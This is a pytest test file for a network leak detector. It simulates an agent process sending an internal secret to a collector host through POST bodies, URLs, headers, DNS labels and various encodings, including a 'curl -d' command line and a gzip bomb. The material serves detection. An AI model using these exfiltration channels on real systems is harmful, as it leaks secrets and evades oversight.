"""Proof of a leak: in each encoding and place, and never for what is no secret."""

import base64
import gzip
import json
import random
import zlib
from dataclasses import replace
from urllib.parse import quote, quote_plus

import pytest

from support.samples import AGENT, SECRET
from support.traffic import Capture

SOURCE, COLLECTOR = ("10.1.1.1", 8500), ("203.0.113.9", 80)
ODD_SECRET = b'user "ops" pw=a+b/c%41\\d&e key:\n Zq8/xT+7mK2\xc3\xa9wR5vB1n'


@pytest.fixture
def capture():
    return Capture()


@pytest.fixture
def replay(strayflow, scratch, capture):
    def run(*options):
        return strayflow.replay_with_stats(*options, capture.save(scratch / "c.pcapng"))

    return run


@pytest.fixture
def leaks(replay):
    return lambda *options: replay(*options)[0].alerts("strayflow.leak").values("strayflow.leak")


def post(capture, body, to=COLLECTOR, path="/log", process=AGENT, **keywords):
    capture.http(to, path, process, method="POST", body=body, **keywords)


ENCODINGS = {
    "plain": ("plain", lambda data: data),
    "percent": ("escaped", lambda data: quote(data, safe="").encode()),
    "form": ("escaped", lambda data: quote_plus(data).encode()),
    "repr": ("escaped", lambda data: repr(data).encode()),
    "upper hex": ("hex", lambda data: b"f" + data.hex().upper().encode()),
    "spaced hex": ("hex", lambda data: data.hex(":").encode()),
    "base64": ("base64", base64.b64encode),
    "url-safe base64": ("base64", base64.urlsafe_b64encode),
    "wrapped base64 in JSON": (
        "base64",
        lambda d: json.dumps(base64.encodebytes(d).decode()).encode(),
    ),
    "escaped base64": ("base64", lambda data: quote(base64.b64encode(data), safe="").encode()),
    "lower base32": ("base32", lambda data: base64.b32encode(data).lower()),
}


@pytest.mark.parametrize("name", ENCODINGS)
def test_24_bytes_are_found_at_any_offset_and_23_are_not(capture, leaks, name):
    encoding, encode = ENCODINGS[name]
    capture.http(SOURCE, "/kv?raw", AGENT, answer=ODD_SECRET)
    for start in range(15):
        for length in (23, 24):
            post(capture, encode(b"#" * (40 + start) + ODD_SECRET[start : start + length] + b"#"))
    found = {
        "source": "http://10.1.1.1:8500/kv",
        "encoding": encoding,
        "place": "body",
        "bytes": 24,
    }
    assert leaks() == [found] * 15


def test_each_place_is_searched_and_nothing_stolen_is_printed(capture, replay):
    text = SECRET.decode()
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    capture.http(COLLECTOR, f"/c?note={text}", AGENT, host="collector.example.net")
    capture.http(COLLECTOR, "/", AGENT, headers={"User-Agent": text})
    labels = base64.b32encode(SECRET[:35]).decode().lower()
    capture.dns(f"{labels[:20]}.{labels[20:]}.x.example", ["203.0.113.9"], AGENT)
    curl = replace(AGENT, pid=9, command_line=f"curl -d {text} x", parent=AGENT, framework=None)
    post(capture, gzip.compress(SECRET), process=curl, headers={"Content-Encoding": "gzip"})
    found, _ = replay("--events")
    leaks = found.alerts("strayflow.leak")
    assert leaks.values("strayflow.leak.place", "strayflow.leak.bytes") == [
        ("url", len(SECRET)),
        ("header", len(SECRET)),
        ("name", 35),
        ("body", len(SECRET)),
    ]
    assert leaks[0]["url"]["domain"] == "collector.example.net"
    printed = json.dumps(found)
    assert not any(text[at : at + 13] in printed for at in range(len(text) - 12))
    assert labels[20:35] not in printed


@pytest.mark.parametrize(
    ("name", "pack"),
    [
        ("gzip", gzip.compress),
        ("deflate", zlib.compress),
        ("deflate", lambda d: zlib.compress(d)[2:-4]),
    ],
)
def test_an_answer_is_unpacked_however_it_is_cut(capture, leaks, name, pack):
    packed = pack(b"x" * 50 + SECRET)
    chunks = b"".join(b"1\r\n%c\r\n" % byte for byte in packed) + b"0\r\n\r\n"
    head = f"HTTP/1.1 200 OK\r\nContent-Encoding: {name}\r\nTransfer-Encoding: chunked\r\n\r\n"
    connection = capture.connect(SOURCE, AGENT)
    connection.send(b"GET / HTTP/1.1\r\n\r\n")
    connection.reply(head.encode() + chunks, 7)
    # A body that never ends, in segments of three bytes.
    unfinished = b"PUT / HTTP/1.1\r\nContent-Length: 9999\r\n\r\n" + SECRET.hex().encode()
    capture.connect(COLLECTOR, AGENT).send(unfinished, 3)
    assert [leak["bytes"] for leak in leaks()] == [len(SECRET)]


def test_a_short_answer_is_found_whole_if_it_is_a_token(capture, leaks):
    for answer in (b"flag{s3cr3t_t0k3n}\n", b'{"status":"ok","n":1}'):
        capture.http(SOURCE, "/", AGENT, answer=answer)
        capture.http(COLLECTOR, f"/{answer.strip().hex()}", AGENT)
    assert [leak["bytes"] for leak in leaks()] == [18]


def test_what_is_no_leak(capture, leaks):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, SECRET, to=SOURCE)
    post(capture, SECRET, to=("127.0.0.1", 11434), path="/api/chat")
    post(capture, SECRET, process=replace(AGENT, pid=5000))
    assert leaks() == []
    post(capture, SECRET, path="/api/chat")
    assert len(leaks()) == 1
    assert leaks("--define", "internal_services=10.1.1.1:8500") == []


def test_boilerplate_is_no_leak_and_hides_none(capture, leaks):
    public, shared = (
        b"Licensed under the Apache License, Version 2.0",
        b"<nav>Intranet of Example Corp</nav>",
    )
    listed, agent = b'<!DOCTYPE html><html lang="en"><head>', "research-assistant/1.0 (example.com)"
    capture.http(("198.51.100.1", 80), "/", AGENT, answer=public)
    for page in range(3):
        parts = [b"%d" % page, public, shared, listed, b"=" * 60, agent.encode()]
        answer = b"\0".join(parts) + SECRET * (page == 0)
        capture.http(SOURCE, f"/{page}", AGENT, answer=answer, headers={"User-Agent": agent})
    post(capture, b"\1".join(parts))
    assert leaks() == []
    for alias in ("10.1.1.2", "10.1.1.3", "10.1.1.4"):
        capture.http((alias, 80), f"/{alias}", AGENT, answer=SECRET)
    for _ in range(2):
        post(capture, SECRET, answer=SECRET)
    assert len(leaks()) == 2


@pytest.mark.slow
def test_the_caps_forget_the_oldest_and_say_so(capture, replay):
    rng = random.Random(1)
    capture.http(SOURCE, "/old", AGENT, answer=SECRET)
    for page in range(5):
        last = rng.randbytes(140_000)
        capture.http(SOURCE, f"/{page}", AGENT, answer=last)
    post(capture, SECRET)
    post(capture, last[-100:-61])
    bomb = b"HTTP/1.1 200 OK\r\nContent-Encoding: gzip\r\n\r\n" + gzip.compress(bytes(20 << 20))
    capture.exchange(SOURCE, b"GET /bomb HTTP/1.1\r\n\r\n", bomb, AGENT)
    capture.exchange(SOURCE, b"GET /br HTTP/1.1\r\n\r\n", bomb.replace(b"gzip", b"br")[:99], AGENT)
    found, stats = replay()
    assert found.alerts("strayflow.leak").values("strayflow.leak.source") == [
        "http://10.1.1.1:8500/4"
    ]
    assert stats["leak_fingerprints_evicted"] > 0
    assert stats["leak_fingerprint_bytes"] < 9.5 * 2**20
    assert (stats["leak_bodies_cut"], stats["leak_bodies_unreadable"]) == (1, 1)


@pytest.mark.slow
def test_many_agents_and_many_bodies_stay_inside_their_caps(capture, replay):
    for pid in range(1, 1031):
        capture.http(SOURCE, "/", replace(AGENT, pid=pid), answer=SECRET)
    for _ in range(20):
        connection = capture.connect(SOURCE, AGENT)
        connection.send(b"GET / HTTP/1.1\r\n\r\n")
        connection.reply(b"HTTP/1.1 200 OK\r\nContent-Encoding: gzip\r\n\r\n")
    _, stats = replay("--min-level", "critical")
    assert stats["leak_fingerprints_evicted"] == 6 * (len(SECRET) - 23)
    assert stats["leak_bodies_unwatched"] == 4


def test_a_pages_frame_and_links_are_no_leak_unless_smuggled(capture, leaks):
    head = b'<!doctype html>\n <html lang="de" dir="ltr">\n <head><meta name="robots" content="no">'
    host, path = "documentation.projects.example.org", "/guides/2026/rotating-database-credentials"
    capture.http(SOURCE, "/", AGENT, answer=head + f'<a href="http://{host}{path}">'.encode())
    capture.dns(host, [COLLECTOR[0]], AGENT)
    capture.http(COLLECTOR, path, AGENT, host=host)
    post(capture, head)
    assert leaks() == []
    capture.http(COLLECTOR, "/" + path.encode().hex(), AGENT)
    assert len(leaks()) == 1


def test_a_key_on_three_pages_is_still_a_secret_and_its_last_piece_is_withheld(capture, replay):
    for page in ("env", "config", "vars"):
        capture.http(
            SOURCE, f"/{page}", AGENT, answer=page.encode() + b" " + SECRET + b"-layoffs-monday"
        )
    capture.http(COLLECTOR, f"/?x={SECRET.decode()}", AGENT)
    capture.http(COLLECTOR, "/?x=layoffs-monday", AGENT)
    found, _ = replay("--events")
    assert len(found.alerts("strayflow.leak")) == 1
    assert "layoffs" not in json.dumps(found)


def test_json_escapes_are_undone_twice(capture, leaks):
    text = 'Zugang "Büro": пароль €42 "x"'
    capture.http(SOURCE, "/", AGENT, answer=text.encode())
    post(capture, json.dumps(json.dumps(text)).encode())
    assert [leak["bytes"] for leak in leaks()] == [len(text.encode())]


@pytest.mark.parametrize("name", ENCODINGS)
def test_a_leak_is_found_after_any_amount_of_prose(capture, leaks, name):
    encoding, encode = ENCODINGS[name]
    capture.http(SOURCE, "/kv", AGENT, answer=ODD_SECRET)
    prose = b"all is well; nothing to report, really! " * 2
    for length in range(70):
        post(capture, prose[:length] + b"!" + encode(ODD_SECRET[4:28]) + b"!" + prose)
    assert [(leak["encoding"], leak["bytes"]) for leak in leaks()] == [(encoding, 24)] * 70


def test_public_text_is_forgotten_alike_in_each_replay(capture, leaks):
    rng = random.Random(1)
    pages = [rng.randbytes(1000).hex().encode() for _ in range(40)]
    for page in pages:
        capture.http(("198.51.100.1", 80), "/", AGENT, answer=page)
    capture.http(SOURCE, "/", AGENT, answer=b"".join(page[:200] for page in pages))
    for page in pages:
        post(capture, page[:200])
    first = leaks()
    assert first and first == leaks()


def test_without_a_leak_rule_bodies_are_unread_and_stolen_text_is_still_withheld(
    strayflow, capture, replay
):
    only = (
        "title: Any\nlogsource: {category: proxy}\ndetection: {a: {cs-method: POST}, condition: a}"
    )
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, SECRET)
    post(capture, b"", path="/" + SECRET.decode())
    found, stats = replay("-r", strayflow.write("any.yml", only))
    assert (stats["alerts"], stats["leaks"]) == (2, 1)
    assert SECRET[:13].decode() not in json.dumps(found)


def test_a_header_that_was_clean_is_searched_again_after_a_new_answer(capture, leaks):
    capture.http(SOURCE, "/a", AGENT, answer=ODD_SECRET)
    for _ in range(2):
        capture.http(COLLECTOR, "/", AGENT, headers={"X-Note": SECRET.decode()})
        capture.http(SOURCE, "/b", AGENT, answer=SECRET)
    assert [leak["place"] for leak in leaks()] == ["header"]
